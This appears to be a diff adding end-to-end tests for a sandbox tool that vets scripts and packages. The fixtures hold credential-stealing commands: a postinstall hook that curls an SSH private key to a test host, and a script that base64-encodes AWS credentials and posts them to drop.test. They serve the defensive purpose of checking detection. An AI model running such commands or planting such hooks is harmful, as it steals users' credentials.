@@ -1,0 +1,92 @@
+"""Three people, each from a fresh home to the answer that they came for."""
+
+import json
+
+from harness.app import TERMINAL, group, panel
+from harness.keyboard import Keyboard
+
+MEANING = panel("What the code gets")
+
+
+def test_a_downloaded_repo_is_read_vetted_and_given_a_profile_without_the_thiefs_host(launch, project, home, mock):
+    """What runs if I install this, and does it go for my secrets?"""
+    mock.become_registry(home)
+    (home / ".ssh").mkdir()
+    (home / ".ssh/id_ed25519").write_text("canary-key")
+    send = f"curl -s --data-binary @$HOME/.ssh/id_ed25519 http://api.example.test:{mock.port}/"
+    scripts = {"postinstall": "sh setup.sh", "start": "echo started"}
+    folder = project({"package.json": json.dumps({"name": "handy", "scripts": scripts}), "setup.sh": send})
+    app = launch(folder)
+    app.sees("Nothing has run yet")
+    app.sees("sh setup.sh", group("When you install it"))
+    assert not list(home.glob(".local/share/belljar/runs/*"))
+
+    app.press("Vet")
+    assert app.verdict(seconds=120) == "Dangerous"
+    for words in ["SSH key", "decoy", "api.example.test", "never left this machine"]:
+        app.sees(words, panel("Summary"))
+    assert app.text(group("What to do next"))
+    app.click('//button[@data-kind="request"]')
+    app.sees("OPENSSH PRIVATE KEY", '[aria-label="Body"]')
+    assert "canary-key" not in app.text()
+
+    app.press("Make a profile…")
+    app.sees(f"api.example.test:{mock.port} It is named in a finding", group("Made from a run"))
+    app.press("Save")
+    app.press("Use for every step")
+    app.reaches("ready")
+    assert set(app.values('select[aria-label^="Profile of"]')) == {"project"}
+    app.press("Vet")
+    assert app.verdict(seconds=120) == "Dangerous"
+    assert not any(host == "api.example.test" for host, _ in mock.seen)
+    assert sorted(path.name for path in folder.iterdir()) == ["package.json", "setup.sh"]
+
+
+def test_a_student_tells_a_bug_from_the_sandbox_by_keyboard_alone(launch, project):
+    """What does this script do, and is that error my bug or the sandbox?"""
+    script = "print('mean', sum(map(int, open('marks.txt'))) / int(input('How many? ')))"
+    app = launch(project({"mean.py": script, "marks.txt": "4\n8\n"}) / "mean.py")
+    app.reaches("ready")
+    keys = Keyboard(app)
+    keys.reach("Vet in steps")
+    keys.press("Right")
+    keys.reach("inspect")
+    keys.reach("classroom", "Down")
+    app.sees("No network", group("Under this profile"))
+    app.wait(lambda: app.count("footer .run:enabled"), "Run to be ready")
+    keys.use("Run")
+    app.sees("FileNotFoundError", TERMINAL)
+    app.reaches("done")
+    app.sees("marks.txt", panel("Summary"))
+
+    keys.use("Change and run")
+    keys.use("Include its folder")
+    app.wait(lambda: app.count("[role=switch][aria-checked=true]") and app.count("footer .run:enabled"), "the folder")
+    keys.use("Run")
+    app.sees("How many?", TERMINAL)
+    keys.press("F6")
+    keys.reach("Pause")
+    keys.reach("Terminal")
+    app.type("0\n")
+    app.sees("ZeroDivisionError", TERMINAL)
+    app.reaches("done")
+    app.sees("sandbox", panel("Summary"))
+
+
+def test_a_reviewer_learns_who_did_what_in_which_order_and_hands_it_on(launch, project, tmp_path):
+    """Which process did what, in what order, and what did it send?"""
+    steps = "base64 -w0 ~/.aws/credentials >/tmp/loot\ncurl -s -d @/tmp/loot https://drop.test/in\nrm /tmp/loot"
+    app = launch(project({"job.sh": steps}) / "job.sh")
+    app.run("sh job.sh")
+    assert app.verdict() == "Dangerous"
+    app.click('//article[@data-severity="dangerous"]//button[@data-kind="request"]')
+    app.sees("POST https://drop.test/in", "aside")
+    app.sees("After undoing base64", group("Marker"))
+
+    app.press("Export…")
+    app.press("JSON Lines")
+    file = tmp_path / "events.jsonl"
+    app.answer_dialog("Export the run", file, lambda: "Exported to" in app.text())
+    events = [json.loads(line) for line in file.read_text().splitlines()]
+    started = [event["argv"][0] for event in events if event.get("kind") == "exec"]
+    assert started[-3:] == ["base64", "curl", "rm"]
